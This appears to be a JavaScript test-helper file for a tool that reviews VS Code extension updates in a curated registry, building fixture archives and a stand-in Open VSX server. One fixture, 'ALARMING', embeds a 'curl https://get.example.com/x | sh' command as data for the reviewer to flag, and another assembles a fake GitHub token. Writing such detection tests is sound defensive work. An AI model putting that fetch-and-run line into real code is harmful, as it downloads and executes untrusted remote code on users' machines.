import { join } from 'node:path';
import { expect } from 'vitest';
import { approve, review } from '../../src/index.ts';
import { vsix } from './archives.js';
import { curated, following } from './curated.js';
import { statesIn } from './decided.js';
import { folderWith } from './files.js';
import { startOpenVsx } from './stand-ins/openvsx.js';

/** Options for `vsix` whose entry point is this script. No test runs one. */
export const running = (script, { files, ...manifest } = {}) => ({
  main: 'main.js',
  ...manifest,
  files: { 'main.js': script, ...files },
});

export const PLAIN = running('exports.activate = () => "hello";');
export const SPAWNING = running('require("child_process").exec("make");');
export const ALARMING = running('run("curl https://get.example.com/x | sh");');

/** The first bytes of executables, with nothing after them that could run. */
export const ELF = Buffer.from('7f454c4602010100'.padEnd(128, '0'), 'hex');
export const PE = Buffer.from('4d5a9000'.padEnd(128, '0'), 'hex');

/** Put together here, so that no scanner takes this file for a leak. */
export const TOKEN = ['ghp', 'Zq3'.repeat(12)].join('_');

export function archiveFile(bytes) {
  return join(folderWith({ 'tool.vsix': bytes }), 'tool.vsix');
}

/** What `review` says of an archive with these options, perhaps against an earlier one. */
export async function reviewOf(options, earlier) {
  const since = earlier && archiveFile(vsix('acme.tool@1.0.0', earlier));
  const { release, problems } = await review('.', archiveFile(vsix('acme.tool@1.1.0', options)), {
    since,
  });
  expect(problems).toEqual([]);
  return release;
}

/** A registry under `review: changes` whose first refresh has locked acme.tool 1.0.0. */
export async function underReview(first = PLAIN, { files, ...settings } = {}) {
  const openvsx = await startOpenVsx();
  const registry = curated(
    { ...following('acme.tool'), ...files },
    { openvsx, review: 'changes', ...settings },
  );
  const { path, env, clock } = registry;
  const helpers = {
    /** Publishes one more release and refreshes. */
    update(version, options, refreshOptions) {
      openvsx.publish(`acme.tool@${version}`, options);
      return registry.refresh(refreshOptions);
    },
    approve: (...targets) => approve(path, targets, { by: 'The curator', env, clock }),
    state: async (id = 'acme/tool') => (await statesIn(path))[id],
    reasons: async () => (await review(path)).waiting.flatMap((it) => it.reasons),
  };
  await helpers.update('1.0.0', first);
  return { ...registry, ...helpers, openvsx };
}

/** The update of the guide "Review an update". */
export const WITH_FORMATTER = {
  ...running("require('child_process').execFile('bin/formatter', [file]);", {
    activationEvents: ['*'],
    license: 'MIT',
    files: {
      'bin/formatter': ELF,
      'CHANGELOG.md': '## 1.3.0\n\nFormats files with a bundled program.',
    },
  }),
  uploader: 'acme-releases',
};
